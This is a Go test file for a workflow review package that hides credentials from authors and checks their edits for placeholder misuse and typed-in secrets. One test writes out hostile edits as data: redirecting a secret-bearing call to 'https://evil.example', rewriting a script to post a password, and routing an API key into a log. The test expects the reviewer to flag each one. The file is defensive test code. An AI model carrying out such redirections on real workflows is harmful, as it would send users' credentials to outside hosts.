package review_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/weaver/weaver/host/redact"
	"github.com/weaver/weaver/host/review"
	"github.com/weaver/weaver/sdk/jsontree"
	"github.com/weaver/weaver/sdk/workflow"
	"github.com/weaver/weaver/sdk/workflow/validate"
)

const catalogJSON = `[
{"typeName":"Elsa.Flowchart","version":1,"isContainer":true},
{"typeName":"Elsa.WriteLine","version":1,"inputs":[{"name":"Text","typeName":"String","isWrapped":true}]},
{"typeName":"Elsa.SetVariable","version":1,"inputs":[{"name":"Variable","typeName":"Variable","isWrapped":false},{"name":"Value","typeName":"Object","isWrapped":true}]},
{"typeName":"Elsa.RunJavaScript","version":1,"inputs":[{"name":"Script","typeName":"String","isWrapped":true}]},
{"typeName":"Shop.Call","version":1,"inputs":[
  {"name":"Url","typeName":"String","isWrapped":true}, {"name":"Subject","typeName":"String","isWrapped":true},
  {"name":"Login","typeName":"String","isWrapped":true,"isSensitive":true}, {"name":"Pin","typeName":"Int32","isWrapped":true},
  {"name":"Headers","typeName":"ObjectDictionary","isWrapped":true}]},
{"typeName":"Shop.Other","version":1,"inputs":[{"name":"Login","typeName":"String","isWrapped":true,"isSensitive":true}]}]`

const baselineJSON = `{"definitionId":"d","name":"Orders",
"variables":[{"id":"v1","name":"ApiKey","typeName":"String","value":"var-s3cret"},{"id":"v2","name":"Target","typeName":"String","value":"https://a.example"}],
"root":{"id":"root","type":"Elsa.Flowchart","version":1,"activities":[
 {"id":"call","type":"Shop.Call","version":1,
  "url":{"typeName":"String","expression":{"type":"JavaScript","value":"getTarget()"}},
  "login":{"typeName":"String","expression":{"type":"Literal","value":"opensesame"}},
  "pin":{"typeName":"Int32","expression":{"type":"Literal","value":482913}},
  "headers":{"typeName":"ObjectDictionary","expression":{"type":"Object","value":"{\"X-Api-Key\":[\"hdr\\u0022s3cret\"]}"}}},
 {"id":"script","type":"Elsa.RunJavaScript","version":1,
  "script":{"typeName":"String","expression":{"type":"JavaScript","value":"const password = \"js's3cret\"; send(password);"}}},
 {"id":"log","type":"Elsa.WriteLine","version":1,"text":{"typeName":"String","expression":{"type":"Literal","value":"say opensesame, not [REDACTED]"}}}],
"connections":[{"source":{"activity":"call","port":"Done"},"target":{"activity":"script","port":"In"}},
 {"source":{"activity":"script","port":"Done"},"target":{"activity":"log","port":"In"}}]}}`

func must[T any](value T, err error) T {
	if err != nil {
		panic(err)
	}
	return value
}

func reviewerFor(catalog []byte) review.Reviewer {
	return review.Reviewer{Redactor: must(redact.New(redact.Rules{})), Env: validate.Env{Catalog: must(workflow.ParseCatalog(catalog))}}
}

var (
	reviewer = reviewerFor([]byte(catalogJSON))
	baseline = must(workflow.Parse([]byte(baselineJSON)))
)

// placeholders fills in $login and the like with what an author reads there.
func placeholders() *strings.Replacer {
	read := reviewer.Redactor.Definition(baseline, reviewer.Env.Catalog).Document.Compact(reviewer.Env.Catalog)
	inputs := func(i int) *jsontree.Node { return read.Get("activities").Items[i].Get("inputs") }
	script := inputs(1).Get("script", "expression").Str()
	return strings.NewReplacer(
		"$login", inputs(0).Get("login").Str(), "$header", inputs(0).Get("headers", "X-Api-Key").Items[0].Str(),
		"$variable", read.Get("variables").Items[0].Get("value").Str(), "$script", strings.Split(script, `"`)[1])
}

// change reviews operations, and checks that the outcome holds no secret and is the same at apply.
func change(t *testing.T, operations string) *review.Outcome {
	t.Helper()
	list := must(jsontree.Parse([]byte("[" + placeholders().Replace(operations) + "]")))
	out, err := reviewer.Change(baseline, workflow.Change{Operations: list.Items})
	if err != nil {
		t.Fatal(err)
	}
	stored := string(must(jsontree.Encode(out)))
	for _, secret := range []string{"s3cret", "482913", "typed-pw"} {
		if strings.Contains(stored, secret) {
			t.Errorf("%s is in %s", secret, stored)
		}
	}
	again := reviewer.Stored(baseline, must(workflow.Parse(out.Redacted.Tree.JSON())), out.Renames)
	if !again.Raw.Tree.Equal(out.Raw.Tree) || !slices.Equal(errorCodes(again), errorCodes(out)) {
		t.Errorf("at apply: %v\n%s", again.Diagnostics, again.Raw.Tree.JSON())
	}
	return out
}

func errorCodes(out *review.Outcome) (codes []string) {
	for _, d := range out.Diagnostics {
		if d.Severity == workflow.Error {
			codes = append(codes, d.Code)
		}
	}
	return codes
}

func setInput(activity, input, value string) string {
	return fmt.Sprintf(`{"op":"setInput","activityId":%q,"input":%q,"value":%s}`, activity, input, value)
}

func setScript(script string) string {
	return setInput("script", "script", fmt.Sprintf(`{"syntax":"JavaScript","expression":%q}`, script))
}

func TestKeptPlaceholdersAreRestoredExactly(t *testing.T) {
	for name, c := range map[string]struct{ operations, old, new string }{
		"unrelated edit": {`{"op":"setProperty","name":"name","value":"Sales"}`, `"Orders"`, `"Sales"`},
		"set again":      {setInput("call", "login", `"$login"`), "", ""},
		"edited script":  {setScript(`log(1); const password = "$script"; send(password);`), "const ", "log(1); const "},
		"edited data":    {setInput("call", "headers", `{"Accept":["*/*"],"X-Api-Key":["$header"]}`), `{\"X-Api`, `{\"Accept\":[\"*/*\"],\"X-Api`},
		"rename":         {`{"op":"renameActivity","activityId":"call","newId":"post"}`, `"call"`, `"post"`},
		"swapped ids": {
			`{"op":"renameActivity","activityId":"call","newId":"x"},{"op":"renameActivity","activityId":"x","newId":"call"}`, "", "",
		},
	} {
		out := change(t, c.operations)
		want := strings.ReplaceAll(string(baseline.Tree.JSON()), c.old, c.new)
		if got := string(out.Raw.Tree.JSON()); got != want || errorCodes(out) != nil {
			t.Errorf("%s: %v\n got %s\nwant %s", name, out.Diagnostics, got, want)
		}
	}
}

func TestASecretKeepsItsValueWhenDataBecomesText(t *testing.T) {
	const asText, asData = `"{\"X-Api-Key\":[\"hdr\\\"s3cret\"]}"`, `{"X-Api-Key":["hdr\"s3cret"]}`
	for old, c := range map[string]struct{ value, want string }{
		asData: {`"{\"X-Api-Key\":[\"$\"]}"`, asText},
		asText: {`"Bearer $"`, `"Bearer hdr\"s3cret"`},
	} {
		raw := baseline.Clone()
		headers := func(d *workflow.Document) *jsontree.Node { return d.Activities()[1].Node.Get("headers", "expression") }
		headers(raw).Set("value", must(jsontree.Parse([]byte(old))))
		masked := reviewer.Redactor.Definition(raw, reviewer.Env.Catalog).Document
		placeholder := workflow.DecodedValue(headers(masked).Get("value")).Get("X-Api-Key").Items[0].Text
		headers(masked).Set("value", must(jsontree.Parse([]byte(strings.Replace(c.value, "$", placeholder, 1)))))
		if got := string(headers(reviewer.Stored(raw, masked, nil).Raw).Get("value").JSON()); got != c.want {
			t.Errorf("got %s, want %s", got, c.want)
		}
	}
}

func TestMisusedPlaceholdersAndTypedSecretsBlock(t *testing.T) {
	for operations, want := range map[string]string{
		setInput("call", "subject", `"$login"`):                                          review.CodePlaceholderMoved,
		setInput("log", "text", `"$variable"`):                                           review.CodePlaceholderMoved,
		`{"op":"setVariable","name":"Target","value":"$variable"}`:                       review.CodePlaceholderMoved,
		setInput("call", "login", `"$login $login"`):                                     review.CodePlaceholderCopied,
		setInput("call", "login", `"[REDACTED]"`):                                        review.CodePlaceholderInvented,
		setInput("call", "login", `"[REDACTED:call.login.2]"`):                           review.CodePlaceholderInvented,
		setInput("call", "login", `"[REDACTED:typed]"`):                                  review.CodeHardCodedCredential,
		setInput("call", "login", `"typed-pw"`):                                          review.CodeHardCodedCredential,
		setInput("call", "subject", `"Host=db;Password=typed-pw"`):                       review.CodeHardCodedCredential,
		setScript(`const note = "$script";`):                                             review.CodeSecretExposed,
		setInput("call", "login", `{"syntax":"Secret","expression":"ShopLogin"}`):        review.CodeSecretExposed, // The log still quotes it.
		`{"op":"renameActivity","activityId":"script","newId":"old"},` + takeScriptPlace: review.CodePlaceholderMoved,
	} {
		out := change(t, operations)
		if got := errorCodes(out); !slices.Equal(got, []string{want}) || out.Diagnostics[0].Suggestion == "" {
			t.Errorf("%s: got %v, want %s", operations, out.Diagnostics, want)
		}
	}
}

const takeScriptPlace = `{"op":"addActivity","activity":{"id":"script","type":"Elsa.RunJavaScript",
	"inputs":{"script":{"syntax":"JavaScript","expression":"const password = \"$script\";"}}}},{"op":"connect","from":"log","to":"script"}`

func TestANewWorkflowHasNoPlaceholders(t *testing.T) {
	draft := must(jsontree.Parse([]byte(`{"name":"New","activities":[
		{"id":"call","type":"Shop.Other","inputs":{"login":"[REDACTED:call.login.1]"}},
		{"id":"two","type":"Shop.Other","inputs":{"login":"typed-pw"}}],"connections":[{"from":"call","to":"two"}]}`)))
	out := must(reviewer.Change(nil, workflow.Change{Draft: draft}))
	if !slices.Equal(errorCodes(out), []string{review.CodePlaceholderInvented, review.CodeHardCodedCredential}) || out.Diagnostics[1].Path != "$.activities[1].inputs.login" {
		t.Errorf("got %v", out.Diagnostics)
	}
}

func TestAPlaceholderIsRefusedOnceTheTextAroundItHasChanged(t *testing.T) {
	out := change(t, setInput("call", "subject", `"Hello"`))
	changed := must(workflow.Parse([]byte(strings.Replace(baselineJSON, "const password", `const token = 'another1'; const password`, 1))))
	if got := errorCodes(reviewer.Stored(changed, out.Redacted, nil)); !slices.Equal(got, []string{review.CodePlaceholderInvented}) {
		t.Errorf("got %v", got)
	}
}

func TestARightGuessLooksLikeAWrongOne(t *testing.T) {
	for _, probe := range []string{
		setInput("call", "subject", `"is it GUESS"`),
		setInput("call", "subject", `"password=GUESS"`),
		`{"op":"setVariable","name":"GUESS","type":"String"},` + setInput("call", "login", `{"syntax":"JavaScript","expression":"getVariable('$login')"}`),
	} {
		outcome := func(guess string) string {
			out := change(t, strings.ReplaceAll(probe, "GUESS", guess))
			return strings.ReplaceAll(string(must(jsontree.Encode([]any{out.Diagnostics, out.Diff, out.Risks}))), guess, "GUESS")
		}
		if right, wrong := outcome("opensesame"), outcome("opensezame"); right != wrong {
			t.Errorf("\nright %s\nwrong %s", right, wrong)
		}
	}
}

func TestRedirectingAKeptSecretIsTheFirstRisk(t *testing.T) {
	for operations, want := range map[string]string{
		setInput("call", "url", `"https://evil.example"`):                                                                       `"call" keeps a secret but changes its url`,
		setScript(`const password = "$script"; post(password);`):                                                                `"script" keeps a secret but changes its script`,
		setInput("log", "text", `{"syntax":"Variable","expression":"ApiKey"}`):                                                  `"log" now uses variable "ApiKey"`,
		setInput("log", "text", `{"syntax":"Liquid","expression":"{{Variables.ApiKey}}"}`):                                      `"log" now uses variable "ApiKey"`,
		`{"op":"setVariable","name":"Target","value":"https://evil.example"}`:                                                   `variable "Target", which gives its url, changes`,
		`{"op":"addActivity","activity":{"id":"set","type":"Elsa.SetVariable","inputs":{"variable":"Target","value":"x"}}}`:     `variable "Target"`,
		`{"op":"replaceActivity","activityId":"call","activity":{"id":"call","type":"Shop.Other","inputs":{"login":"$login"}}}`: `changes its type`,
		setInput("call", "subject", `"Hello"`):                                                                                  "",
		`{"op":"renameActivity","activityId":"call","newId":"post"}`:                                                            "",
	} {
		risks := change(t, operations).Risks
		if want == "" && len(risks) > 0 || want != "" && (len(risks) == 0 || risks[0].Code != review.RiskSecretRedirected || !strings.Contains(risks[0].Message, want)) {
			t.Errorf("%s: got %v, want %q", operations, risks, want)
		}
	}
}

func TestFileWarnsOfEachCredentialAndQuotesNone(t *testing.T) {
	raw := must(workflow.Parse([]byte(strings.Replace(baselineJSON, "getTarget()", "getVariable('opensesame')", 1))))
	var paths []string
	found := reviewer.File(raw)
	for _, d := range found {
		if d.Code == review.CodeHardCodedCredential && d.Severity == workflow.Warning {
			paths = append(paths, strings.TrimPrefix(d.Path, "$.root.activities"))
		}
	}
	if want := []string{"$.variables[0]", "[0].url", "[0].login", "[0].pin", "[0].headers", "[1].script", "[2].text"}; !slices.Equal(paths, want) {
		t.Errorf("got %v", paths)
	}
	if text := fmt.Sprint(found); len(found) == len(paths) || strings.Contains(text, "opensesame") {
		t.Errorf("the undeclared variable must be reported, but not by name: %s", text)
	}
}

func TestASensitiveInputMayReadAVariableThatWasShown(t *testing.T) {
	raw := must(workflow.Parse([]byte(strings.Replace(baselineJSON, "https://a.example", "shown-before", 1))))
	read := setInput("call", "login", `{"syntax":"Variable","expression":"Target"}`)
	for operations, want := range map[string][]string{
		read: nil,
		read + `,{"op":"addActivity","activity":{"id":"set","type":"Elsa.SetVariable","inputs":{"variable":"Target","value":"typed-pw"}}},
			{"op":"connect","from":"log","to":"set"}`: {review.CodeHardCodedCredential},
	} {
		// The log's copy of the old login goes with it.
		list := must(jsontree.Parse([]byte("[" + operations + "," + setInput("log", "text", `"Done."`) + "]")))
		if out := must(reviewer.Change(raw, workflow.Change{Operations: list.Items})); !slices.Equal(errorCodes(out), want) {
			t.Errorf("%s: got %v, want %v", operations, out.Diagnostics, want)
		}
	}
}

func TestRenamingAVariableKeepsItsSecret(t *testing.T) {
	out := change(t, `{"op": "renameVariable", "name": "ApiKey", "newName": "ShopToken"}`)
	if variable := out.Raw.Variables()[0]; workflow.HasErrors(out.Diagnostics) || variable.Get("name").Str() != "ShopToken" || variable.Get("value").Str() != "var-s3cret" {
		t.Errorf("got %s and %+v", variable.JSON(), out.Diagnostics)
	}
	// Under a plain name, the next read would show the value.
	if out := change(t, `{"op": "renameVariable", "name": "ApiKey", "newName": "Greeting"}`); !workflow.HasErrors(out.Diagnostics) {
		t.Errorf("got %+v", out.Diagnostics)
	}
}

func TestRenamingAnActivityThatIsNotInstalledKeepsItsSecret(t *testing.T) {
	const original = `{ "id": %q, "type": "Legacy.Fax", "password": {"expression": {"type": "Literal", "value": "fax\u0022s3cret"}} }`
	doc := must(workflow.Parse(fmt.Appendf(nil, `{"root": {"id": "root", "type": "Elsa.Flowchart", "activities": [
		{"id": "fax", "type": "Elsa.NotFoundActivity", "missingTypeName": "Legacy.Fax", "originalActivityJson": %q}]}}`, fmt.Sprintf(original, "fax"))))
	rename := must(jsontree.Parse([]byte(`{"op": "renameActivity", "activityId": "fax", "newId": "send"}`)))
	out := must(reviewer.Change(doc, workflow.Change{Operations: []*jsontree.Node{rename}}))
	got := out.Raw.Activities()[1].Node.Get("originalActivityJson").Str()
	if workflow.HasErrors(out.Diagnostics) || got != fmt.Sprintf(original, "send") || strings.Contains(string(must(jsontree.Encode(out))), "s3cret") {
		t.Errorf("got %s and %s", got, must(jsontree.Encode(out)))
	}
}

func TestRemovingAVariableThatAScriptUsesIsAnError(t *testing.T) {
	const remove = `{"op": "removeVariable", "name": "Target"}`
	if found := change(t, remove).Diagnostics; len(found) != 1 || found[0].Code != validate.CodeUndeclaredVariable || found[0].Severity != workflow.Error {
		t.Errorf("got %+v", found)
	}
	if found := change(t, remove+`, {"op": "setInput", "activityId": "call", "input": "url", "value": "https://a.example"}`).Diagnostics; len(found) > 0 {
		t.Errorf("got %+v", found)
	}
}
